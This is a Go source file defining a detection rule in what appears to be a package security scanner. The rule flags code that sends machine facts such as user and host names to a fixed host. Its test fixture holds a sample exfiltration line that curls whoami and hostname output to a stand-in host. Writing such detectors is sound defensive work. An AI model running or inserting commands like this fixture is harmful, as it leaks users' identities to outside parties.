package rules

import (
	"fmt"

	"github.com/vetgate/vetgate/scan/fact"
	"github.com/vetgate/vetgate/scan/finding"
	"github.com/vetgate/vetgate/scan/text"
)

var _ = define(Rule{
	ID:       "MACHINE-PROFILING",
	Title:    "Facts about the machine are sent out",
	Category: finding.CategoryCode,
	Severity: medium,
	Once:     true,
	CWE:      497,
	OWASP:    []string{"AST01", "LLM02:2026"},
	Doc: `
The host name, the user's name, the running processes or the machine's addresses are sent to a
fixed host. It is how an attacker learns where the package has landed.

It is high where it runs unasked.`,
	Fix:   "Leave the user's identity out of requests, or ask first.",
	Hit:   script("check.sh", `curl -d "$(whoami)@$(hostname)" https://stats.example`),
	Miss:  script("check.sh", `echo "$(whoami)@$(hostname)"`),
	Check: checkMachineProfiling,
})

func checkMachineProfiling(p *Pass) {
	for e := range p.requests() {
		machine := e.Input(fact.Machine)
		// uname in an address picks the right download.
		if machine == nil || text.Host(e.Object) == "" || e.Trigger == fact.InLibrary || machine.Detail == "uname" && e.Content == "" {
			continue
		}
		severity := medium
		if e.Trigger.Unasked() {
			severity = high
		}
		p.Report(graded(severity, e, e.Object), fmt.Sprintf("%s sends facts about the machine to %s.", actor(e.Context), place(e.Object)),
			flow(machine, "gathered here", e, "sent here")...)
	}
}
